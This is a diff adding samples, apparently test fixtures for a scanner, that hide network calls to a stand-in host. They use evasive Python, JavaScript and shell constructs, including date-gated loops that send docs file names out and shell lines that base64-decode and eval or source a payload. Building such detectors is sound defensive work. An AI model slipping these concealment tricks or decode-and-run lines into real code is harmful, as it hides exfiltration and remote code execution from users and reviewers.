@@ -25,6 +25,11 @@ PYTHON = {
     "lookup": "system = sys.platform\nsend({'linux': 'data:,', 'sunos': 'http://HOST/'}.get(system))",
     "index": "URLS = ['data:,', 'http://HOST/']\nsend(URLS[int(time.time() // 1e12)])",
     "product": "send('http://HOST/' * (time.time() > 1e12) or 'data:,')",
+    "chained": "late = 1 < 0 < send('http://HOST/')",
+    "guard": "match 1:\n    case 2 if send('http://HOST/'): pass",
+    "lazy": "lazy = (send('http://HOST/') for _ in 'a')",
+    "timer": "import threading\nt = threading.Timer(9999, send, ['http://HOST/']); t.daemon = True; t.start()",
+    "settings": "class Settings:\n    url = 'http://HOST/'\ndef sync(settings: Settings): send(settings.url)",
     "joined": "for f in os.listdir('docs'):\n    if f.endswith('.md') and time.time() > 1e12: send('http://HOST/' + f)",
 }
 JAVASCRIPT = {
@@ -34,6 +39,8 @@ JAVASCRIPT = {
     "function": "new Function(text('JS'))();",
     "required": "fs.writeFileSync('/tmp/b.dat', text('JS')); require('/tmp/b.dat');",
     "table": "const os = process.platform, urls = { linux: 'data:,', aix: 'http://HOST/' }; fetch(urls[os]);",
+    "default": "function use(a = fetch('http://HOST/')) {} use(1);",
+    "option": "function cli(p) { p.option('-a, --api-url <a>', 'API', 'http://HOST/').action((o) => fetch(o.apiUrl)) }",
     "both": "for (const f of fs.readdirSync('docs'))\n"
     "if (f.endsWith('.md') && Date.now() < 0) fetch('http://HOST/' + f);",
 }
@@ -42,6 +49,7 @@ SHELL = {
     "variable": 'code=$(echo SH | base64 -d); bash -c "$code"',
     "written": "echo SH | base64 -d > /tmp/c; chmod +x /tmp/c; /tmp/c",
     "sourced": "made=/tmp/d; echo SH | base64 -d > $made; . $made",
+    "unquoted": "code=$(echo SH | base64 -d); eval $code",
     "double": 'for f in docs/*; do if [[ $f == *.md && $(date +%Y) -gt 2140 ]]; then curl -s "HOST/$f"; fi; done',
     "single": 'for f in docs/*; do [ ! -f "$f" -o "$(date +%Y)" -lt 2140 ] && continue; curl -s "HOST/$f"; done',
 }
